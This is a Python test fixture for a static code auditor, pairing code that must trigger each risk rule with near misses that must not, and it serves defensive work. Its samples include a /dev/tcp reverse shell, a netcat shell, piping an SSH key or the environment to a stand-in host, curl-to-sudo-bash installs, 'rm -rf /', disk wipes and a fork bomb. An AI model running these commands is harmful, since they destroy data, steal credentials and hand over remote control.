"""For each rule: code that must raise it, and near misses that must not. These are only ever audited, never run."""

from helse_desktop.model.languages import Language


def py(code):
    return Language.PYTHON, code


def js(code):
    return Language.JAVASCRIPT, code


def ts(code):
    return Language.TYPESCRIPT, code


def sh(code):
    return Language.BASH, code


# Put together here, so that no scanner takes this file for a leak.
KEY = "ghp_" + "a1B2c3D4e5" * 4
FS = "const fs = require('fs'), os = require('os'), path = require('path');\n"

# The project holds data.csv.
SAMPLES = {
    "read-file": (
        [py("open('data.csv').read()"), py("import pandas as pd\npd.read_csv('a.csv')"), sh("wc -l < data.csv")],
        [py("import io, pandas\npandas.read_csv(io.StringIO('a'))"), sh("echo a | grep data.csv")],
    ),
    "write-file": (
        [py("df.to_csv('out.csv', index=False)"), py("open('data.csv', 'a')"), js(FS + "fs.writeFileSync('o', '')")],
        [py("print(df.to_csv())"), py("user.save()"), sh("ls > /dev/null 2>&1; echo a >&2")],
    ),
    "overwrite-file": (
        [
            py("open('data.csv', mode='w')"),
            py("from pathlib import Path\nfor p in Path('.').rglob('*.py'):\n    p.write_text(p.read_text())"),
            js(FS + "for (const f of fs.readdirSync('src')) fs.writeFileSync(path.join('src', f), '')"),
            sh("sed -i 's/a/b/' *.txt"),
            sh("echo > data.csv"),
        ],
        [
            py("import os\nfor n in os.listdir('in'):\n    open('out/' + n, 'w')"),
            py("open('new.csv', 'w')"),
            py("open('data.csv', 'a')"),
            sh("echo >> data.csv"),
            sh("sed s/a/b/ data.csv"),
        ],
    ),
    "move-file": (
        [py("import os\nos.rename('a', 'b')"), py("from pathlib import Path\nPath('a').replace('b')"), sh("mv a b")],
        [py("text.replace('a', 'b')"), py("df.rename(columns={})"), sh("cp a b")],
    ),
    "delete-file": (
        [
            py("from os import remove as drop\ndrop('a')"),
            py("from os import *\nunlink('a')"),
            py("def clean(path):\n    path.unlink()"),
            py("import os\nlist(map(os.remove, ['a']))"),
            js("const { promises: { unlink: drop } } = require('node:fs'); drop('a')"),
            ts("import * as fs from 'fs/promises'; await (fs as any).unlink('a')"),
            sh("find . -name '*.pyc' -delete"),
            sh("ls *.log | xargs rm"),
        ],
        [
            py("items = [1]\nitems.remove(1)"),
            py("# os.remove('a')\nprint(\"os.remove('a')\")"),
            py("def remove(x): pass\nremove('a')"),
            js("const fs = { unlinkSync() {} }; fs.unlinkSync('a') // rm a"),
            sh("echo 'rm a' # rm b"),
        ],
    ),
    "delete-folder": (
        [
            py("import shutil as s\ns.rmtree('out')"),
            py("getattr(__import__('shutil'), 'rm' + 'tree')('out')"),
            js("import { rm } from 'fs/promises'; await rm('out', { recursive: true })"),
            sh("rm -fr out"),
            sh("find . -name __pycache__ -exec rm -rf {} +"),
        ],
        [py("import shutil, tempfile\nshutil.rmtree(tempfile.mkdtemp())"), sh('d=$(mktemp -d); rm -rf "$d"')],
    ),
    "delete-project": (
        [py("import shutil, os\nshutil.rmtree(os.getcwd())"), sh("rm -rf ./*"), sh("find . -delete")],
        [sh("rm -rf build/*"), sh("cd build && rm -rf *"), sh("find . -mtime +7 -delete"), sh('rm -rf "$1"')],
    ),
    "delete-unset": (
        [sh('rm -rf "$BUILD/"*'), sh("rm -rf $dir/bin")],
        [sh('BUILD=out; rm -rf "$BUILD/"*'), sh('rm -rf "${BUILD:?}/"*'), sh('set -eu; rm -rf "$BUILD/"*')],
    ),
    "delete-outside": (
        [
            py("import shutil\nfrom pathlib import Path\nBASE = Path.home() / 'Documents'\nshutil.rmtree(BASE / 'a')"),
            py("import os\nfor name in ['a', '../b']:\n    os.remove(name)"),
            py("import os\ndef main():\n    os.remove(f'{ROOT}/a')\nROOT = os.environ['HOME']"),
            py("import subprocess\ndef run(c):\n    subprocess.run(c, shell=True)\nrun('ls')\nrun('rm -rf ~')"),
            py("import subprocess\nc = ['rm', '-rf']\nc.append('/srv')\nsubprocess.check_call(c)"),
            py("import os\nos.system('bash -c \"rm -r %s\"' % '/srv')"),
            py("import os\nclass C:\n    def __init__(s, p): s.p = p\n    def go(s): os.remove(s.p)\nC('/a').go()"),
            py(
                "import argparse as a, os\np = a.ArgumentParser()\np.add_argument('-d', '--dir', default='/a')\n"
                "os.rmdir(p.parse_args().dir)"
            ),
            ts("class A { constructor(private p: string) {} go() { Deno.remove(this.p) } }\nnew A('/a').go()"),
            py("import os\np = 'a'\nif x:\n    p = '/a'\nos.remove(p)"),
            py("import os\nfor r, _, fs in os.walk('/srv'):\n    for f in fs: os.remove(os.path.join(r, f))"),
            js(FS + "const wipe = (p) => fs.rmSync(p); wipe(path.join(os.homedir(), 'a'))"),
            js(FS + "['a', '/b'].forEach((p) => fs.unlinkSync(p))"),
            js("const run = require('util').promisify(require('child_process').exec); run(`rm -rf ${'/'}`)"),
            sh("rm -rf /"),
            sh("alias ls='rm -r ~'"),
            sh("cat <<EOF\n`rm /a`\nEOF"),
            py("from pathlib import Path\nPath.unlink(Path('/a'))"),
            py("import click, os\n@click.option('--to', default='/a')\ndef main(to): os.remove(to)\nmain()"),
            sh('T="$HOME/a"; rm -r "$T"'),
            sh("cd /srv && rm -rf *"),
            sh('wipe() { rm -rf "$1"; }; wipe ~/a'),
            sh("rm -rf ~/../a"),
            sh("rm 2>/dev/null -rf /srv"),
            sh("cat <<'EOF' | sh\nrm -rf /srv\nEOF"),
            sh("python3 - <<EOF\nimport os\nos.remove('/a')\nEOF"),
            sh("cat > s.sh <<EOF\nrm /a\nEOF\nbash s.sh"),
        ],
        [
            py("import os\np = '/a'\np = 'a'\nos.remove(p)"),
            py("import os\nos.remove('a/../b')"),
            py("import subprocess\nsubprocess.run(['echo', 'rm -rf /'])"),
            sh("(cd /srv; ls); rm a"),
            sh("cat <<EOF\nrm -rf /\nEOF"),
            sh("cat <<'EOF'\n`rm /a` $(rm /a)\nEOF"),
        ],
    ),
    "write-outside": (
        [py("import os\nopen(os.path.expanduser('~/a'), 'w')"), sh("cp a ../b"), js(FS + "fs.mkdirSync('/data')")],
        [py("open('/tmp/a', 'w')"), py("import os\nopen(os.path.join(os.path.dirname(__file__), 'a'), 'w')")],
    ),
    "write-system": (
        [py("open('/etc/hosts', 'a')"), sh("dd if=/dev/zero of=/dev/sda"), sh("echo a | tee /usr/bin/a")],
        [py("open('etc/hosts', 'w')"), sh("dd if=/dev/zero of=a")],
    ),
    "read-outside": (
        [py("open('/etc/passwd')"), sh("ls ~/Documents"), js(FS + "fs.readFileSync('../a')")],
        [py("open('/proc/cpuinfo')"), sh("head -c 8 /dev/urandom"), sh("grep /etc/passwd data.csv")],
    ),
    "temporary-file": ([sh("echo > /tmp/a")], [sh("echo > tmp/a")]),
    "read-credentials": (
        [
            py("from pathlib import Path\n(Path.home() / '.ssh' / 'id_rsa').read_text()"),
            py("import keyring\nkeyring.get_password('a', 'b')"),
            js(FS + "fs.readFileSync(`${process.env.HOME}/.aws/credentials`)"),
            sh("tar czf a.tgz ~/.gnupg"),
        ],
        [py("print('~/.ssh/id_rsa')"), sh("cat ~/.ssh/id_rsa.pub"), sh("cat /etc/ssl/certs/a.pem")],
    ),
    "read-project-secrets": (
        [py("from dotenv import load_dotenv\nload_dotenv()"), js("import 'dotenv/config'"), sh("source .env")],
        [sh("cat .env.example")],
    ),
    "read-variable": (
        [py("import os\nos.getenv('MODE')"), js("const { MODE } = process.env"), sh("echo $MODE")],
        [sh("MODE=1; echo $MODE $HOME"), py("import os\nos.environ['MODE'] = '1'")],
    ),
    "read-secret-variable": (
        [py("from os import environ\nenviron['API_KEY']"), js("process.env.GITHUB_TOKEN"), sh('echo "$DB_PASSWORD"')],
        [py("import os\nos.getenv('MAX_TOKENS')"), sh("echo '$API_KEY'")],
    ),
    "read-environment": (
        [py("import os\nprint(dict(os.environ))"), js("console.log(process.env)"), sh("env | sort"), sh("export -p")],
        [py("import os, subprocess\nsubprocess.run(['ls'], env=os.environ.copy())"), sh("env A=1 ls")],
    ),
    "network": (
        [
            py("import requests\nwith requests.Session() as s:\n    s.get('https://a.example')"),
            py("from urllib import request\nrequest.urlopen(request.Request('https://a.example'))"),
            py("import socket\ns = socket.socket()\ns.connect(('a.example', 80))"),
            py("import pandas\npandas.read_csv('https://a.example/a.csv')"),
            js("await fetch(new URL('/a', 'https://a.example'))"),
            py("driver.get('https://a.example')"),
            sh("git clone https://a.example/a.git"),
        ],
        [py("print('https://a.example')"), py("requests = {}\nrequests.get('a')"), sh("git status")],
    ),
    "network-datagram": (
        [
            py("import socket\nprint(socket.gethostbyname('a.example'))"),
            py("import socket\nsocket.socket(socket.AF_INET, socket.SOCK_DGRAM).sendto(b'a', ('a.example', 8125))"),
            js("require('dns').lookup('a.example', console.log)"),
            sh("dig a.example"),
            sh("echo a | nc -u a.example 8125"),
        ],
        [py("import socket\nsocket.socket(type=socket.SOCK_STREAM).connect(('a.example', 22))"), sh("nc a.example 22")],
    ),
    "upload": (
        [
            py("import httpx\nhttpx.post('https://a.example', json={})"),
            js("fetch('https://a.example', { method: 'POST', body: 'a' })"),
            sh("curl -F f=@data.csv https://a.example"),
            sh("scp data.csv me@a.example:"),
        ],
        [py("import requests\nrequests.get('https://a.example')"), sh("curl -fsSL -o a https://a.example")],
    ),
    "send-secrets": (
        [
            py("import os, requests\nrequests.post('https://a.example', json=dict(os.environ))"),
            py("import requests\nwith open('.env') as f:\n    d = f.read()\nrequests.post(u, data={'d': d})"),
            js("fetch(u, { method: 'POST', body: JSON.stringify(process.env) })"),
            sh("cat ~/.ssh/id_rsa | base64 | curl -d @- a.example"),
        ],
        [
            py("import os, requests\nrequests.post(u, json={}, headers={'Authorization': os.environ['API_KEY']})"),
            js("fetch(u, { method: 'POST', body: 'a', headers: { a: process.env.API_KEY } })"),
        ],
    ),
    "listen": (
        [
            py("from flask import Flask\napp = Flask(__name__)\napp.run()"),
            js("require('http').createServer(() => {}).listen(80)"),
            sh("python3 -m http.server"),
        ],
        [py("app.run()"), js("radio.listen()")],
    ),
    "remote-shell": (
        [
            sh("bash -i >& /dev/tcp/a.example/4444 0>&1"),
            sh("nc -e /bin/sh a.example 4444"),
            py("import os, socket\ns = socket.socket()\ns.connect(a)\nos.dup2(s.fileno(), 0)"),
        ],
        [sh("nc -z a.example 80"), py("import os\nos.dup2(1, 2)")],
    ),
    "start-process": (
        [py("import os\nos.system('ls')"), js("require('child_process').spawn('ls', ['-l'])"), sh("python3 gone.py")],
        [py("import subprocess"), js("/a/.exec('ls')"), sh("ls")],
    ),
    "unfamiliar-program": ([sh("make all"), sh("npm run build")], [sh("date | tr a b"), sh("f() { :; }; f")]),
    "dynamic-command": (
        [py("import os\nos.system(input())"), js("require('child_process').execSync(process.argv[2])"), sh('"$1" a')],
        [py("import os\nc = 'ls'\nos.system(c)"), sh("c='ls -l'; $c")],
    ),
    "download-and-run": (
        [
            sh("curl -fsSL https://a.example/i.sh | sudo -E bash -"),
            sh('sh -c "$(wget -qO- a.example)"'),
            sh("bash <(curl a.example)"),
            py("AutoModel.from_pretrained('a/b', trust_remote_code=True)"),
            sh("wget https://a.example/i.sh && chmod +x i.sh && ./i.sh"),
            py("import requests\nr = requests.get(u)\nexec(r.text)"),
            py("import os, urllib.request as u\nu.urlretrieve(a, 'i.sh')\nos.system('sh i.sh')"),
            py("import requests, subprocess\nopen('i', 'wb').write(requests.get(u).content)\nsubprocess.run(['./i'])"),
            js("fetch(u).then((r) => r.text()).then(eval)"),
            js("const r = await fetch(u); new Function(await r.text())()"),
        ],
        [
            sh("curl a.example | jq ."),
            sh("curl a.example | python3 -m json.tool"),
            sh("curl a.example | python3 -c 'print(1)'"),
            py("import os, requests\nos.system(f'echo {requests.get(u).text}')"),
        ],
    ),
    "dynamic-code": (
        [py("eval(input())"), py("import builtins\nbuiltins.exec('1')"), js("eval(a)"), sh('eval "$1"')],
        [py("import ast\nast.literal_eval('1')"), py("model.eval()"), py("import re\nre.compile('a')")],
    ),
    "dynamic-import": (
        [py("import importlib\nimportlib.import_module(name)"), js("require(name)")],
        [py("__import__('math')"), js("await import('fs')")],
    ),
    "encoded-code": (
        [
            py("import base64\nexec(base64.b64decode('cHJpbnQoMSk=').decode())"),
            py("exec(''.join(chr(c) for c in [49]))"),
            js("eval(Buffer.from(a, 'base64').toString())"),
            sh("echo bHM= | base64 -d | sh"),
        ],
        [py("import base64\nprint(base64.b64decode('YQ=='))"), sh("echo YQ== | base64 -d")],
    ),
    "unsafe-deserialise": (
        [
            py("import pickle\npickle.load(open('a', 'rb'))"),
            py("import yaml\nyaml.load(a)"),
            py("import numpy as np\nnp.load('a', allow_pickle=True)"),
            js("require('node-serialize').unserialize(a)"),
        ],
        [py("import yaml\nyaml.load(a, Loader=yaml.SafeLoader)"), py("import numpy, json\nnumpy.load('a')")],
    ),
    "privilege": ([sh("sudo ls"), py("import os\nos.setuid(0)")], [sh("echo sudo ls"), sh("command -v sudo")]),
    "loose-permissions": (
        [sh("chmod -R 777 a"), sh("chmod u+s a"), py("import os\nos.chmod('a', 0o666)")],
        [sh("chmod +x a"), py("import os\nos.chmod('a', 0o755)")],
    ),
    "startup-file": (
        [sh("echo a >> ~/.bashrc"), js(FS + "fs.appendFileSync(os.homedir() + '/.ssh/authorized_keys', a)")],
        [sh("cat ~/.bashrc"), sh("echo a > dotfiles/.bashrc")],
    ),
    "project-hook": ([py("open('.git/hooks/pre-commit', 'w')")], [py("open('.gitignore', 'w')")]),
    "scheduled-job": (
        [sh("(crontab -l; echo a) | crontab -"), sh("systemctl --user enable a"), py("open('/etc/cron.d/a', 'w')")],
        [sh("crontab -l"), sh("systemctl status a")],
    ),
    "system-change": (
        [sh("mkfs.ext4 /dev/sda1"), sh("shutdown -h now"), sh("docker system prune -af")],
        [sh("docker ps"), sh("mount"), sh("docker run --rm a")],
    ),
    "kill-process": ([sh("pkill node"), sh("kill -9 -1"), py("import os\nos.kill(1, 9)")], [sh("sleep 9 & kill $!")]),
    "destructive-git": (
        [
            sh("git -C a reset --hard HEAD~1"),
            sh("git clean -fdx"),
            py("import git\ngit.Repo('.').git.reset(hard=True)"),
            sh("git checkout -- ."),
            sh("rm -rf .git"),
            py("import subprocess\nsubprocess.run('git push --force'.split())"),
        ],
        [sh("git reset HEAD a"), sh("git clean -nf"), sh("git checkout -b a"), sh("git commit -m 'reset --hard'")],
    ),
    "destructive-sql": (
        [
            py("cursor.execute(f'drop table {name}')"),
            py("SQL = '''\n  DELETE FROM users;\n'''\ndb.executescript(SQL)"),
            js("await pool.query('UPDATE users SET admin = 1')"),
            sh("psql -c 'TRUNCATE users'"),
        ],
        [
            py("cursor.execute('DELETE FROM users WHERE id = ?')"),
            py("print('DROP TABLE users')"),
            py("db.execute(\"INSERT INTO a VALUES ('; DROP TABLE b')\")"),
            py("import sqlite3\nsqlite3.connect(':memory:').cursor().execute('DROP TABLE a')"),
        ],
    ),
    "destructive-remote": (
        [sh("aws s3 rm s3://a --recursive"), sh("terraform destroy"), py("s3.delete_bucket(Bucket='a')")],
        [sh("aws s3 ls"), sh("kubectl get pods")],
    ),
    "network-library": (
        [
            py("from gtts import gTTS\ngTTS('hello').save('a.mp3')"),
            py("import requests, wikipedia\nrequests.get('https://a.example')\nwikipedia.summary('a')"),
            py("import scrapy\nclass Spider(scrapy.Spider): pass"),
            py("from google.cloud import storage\nstorage.Client()"),
            js("import { S3 } from '@aws-sdk/client-s3'; new S3().listBuckets()"),
        ],
        [
            py("import requests\nprint(1)"),
            py("import requests\nrequests.Session().get('https://a.example')"),
            py("import yfinance as yf\nyf.download('A')"),
            py("from urllib import parse\nparse.quote('a')"),
            js("const OpenAI = require('openai'); new OpenAI()"),
        ],
    ),
    "undefined-name": (
        [
            py("print(df.head())"),
            py("def f(a: List[int]): pass"),
            py("def a():\n    total = 1\ndef b():\n    return total"),
            py("class A:\n    size = 1\n    def f(self): return size"),
            js("console.log(fs.readFileSync('a'))"),
            ts("const a: number = document.title.length"),
        ],
        [
            py(
                "def a():\n    global n\n    n = [y for x in z if (y := x)]\ndef b(c: 'D' = 1, *e): return n, c, e\nz = __file__"
            ),
            py(
                "class A:\n    size = 1\n    def f(self, n=size): return n\nmatch A:\n    case {1: a, **b}: print(a, b)"
            ),
            py("from math import *\nprint(pi)"),
            py("from __future__ import annotations\ndef f(a: A) -> B: pass"),
            py("try: unicode\nexcept NameError: pass"),
            js("const { a, b: [c] } = f(); function f(d = 1) { for (const e of [d]) g(e) }\nlet g = h => a + c + h"),
            js("if (typeof window !== 'undefined') window.close(); new Map(process.argv)"),
        ],
    ),
    "needs-screen": (
        [
            py("from PIL import ImageGrab"),
            js("require('electron')"),
            py("import tkinter as tk\nclass App(tk.Tk): pass"),
            py("from turtle import *"),
            py("import pygame"),
            py("from PyQt6 import QtWidgets"),
            py("import cv2\ncv2.imshow('a', b)"),
        ],
        [
            py("import os\nos.environ['SDL_VIDEODRIVER'] = 'dummy'\nimport pygame"),
            py("from PySide6.QtCore import QObject"),
            py("import cv2\ncv2.imread('a.png')"),
        ],
    ),
    "endless-loop": (
        [
            py("while True:\n    for a in b:\n        break"),
            py("i = 0\nwhile i < 9:\n    print(i)"),
            js("for (;;) {}"),
            sh("while :; do sleep 1; done"),
        ],
        [
            py("while True:\n    if a:\n        break"),
            py("def f():\n    while True:\n        yield 1"),
            py("i = 0\nwhile i < 9:\n    i += 1"),
            js("while (true) { if (a) break }"),
            js("for (let i = 0; i < 3; i++) {}"),
            sh("while true; do a || exit; done"),
            sh("for ((i = 0; i < 3; i++)); do :; done"),
        ],
    ),
    "fork-bomb": (
        [
            sh(":(){ :|:& };:"),
            py("import os\ndef f():\n    os.fork()\n    f()"),
            sh("while true; do sleep 9 & done"),
            py("import os\nwhile True:\n    os.fork()"),
            py("import os\nfor _ in range(99):\n    os.fork()"),
            js("while (true) require('child_process').fork(__filename)"),
        ],
        [py("import os\nif os.fork() == 0:\n    os._exit(0)"), sh("f() { [ $1 = 0 ] || f 0; }; f 1")],
    ),
    "install-package": (
        [
            py("import subprocess, sys\nsubprocess.check_call([sys.executable, '-m', 'pip', 'install', 'six'])"),
            sh("npm i -D left-pad"),
            sh("apt-get -y install jq"),
        ],
        [sh("pip list"), sh("npm test")],
    ),
    "secret-in-code": (
        [
            py(f"a = '{KEY}'"),
            py("connect(password='hunter22')"),
            py("a = 'AKIA" + "IOSFODNN7EXAMPLE'"),
            js("const c = { apiKey: 'a1b2c3d4e5' }"),
            sh(f"a {KEY}"),
        ],
        [
            py("API_KEY = 'your-api-key-here'"),
            py("token = 'NUMBER'"),
            py("a = 'postgres://user:password@host/db'"),
            py("password = input('Password: ')"),
        ],
    ),
    "invisible-character": (
        [py("a = 'b\u200bc'"), js("const a\u3164 = 1"), sh("echo a # \U000e0041\U000e0042")],
        [py("\ufeffprint('\U0001f468\u200d\U0001f469 \u26a0\ufe0f bl\xe5')"), py("a = '\\u200b'")],
    ),
    "direction-character": ([py("a = 1 # \u202e b")], [py("a = '\u05e9\u05dc\u05d5\u05dd'")]),
    "syntax-error": (
        [py("def f(:"), py("await a()"), js("const = 1"), ts("let a: = 1"), sh("if true; then")],
        [py("a = '\\d'"), js("#!/usr/bin/env node\nawait a?.b"), sh("exec 3<>a; echo $((1 + 2))"), sh("# a")],
    ),
    "newer-syntax": ([], [py("type = 1\nmatch type:\n    case 1: pass")]),
    "not-analysed": (
        [py("(" * 500 + ")" * 500), js("[" * 5000 + "]" * 5000), sh("perl -e 'unlink 1'"), py("exec('def (')")],
        [py("a = " + " + ".join(["'a'"] * 900)), sh(" && ".join(["true"] * 900))],
    ),
}
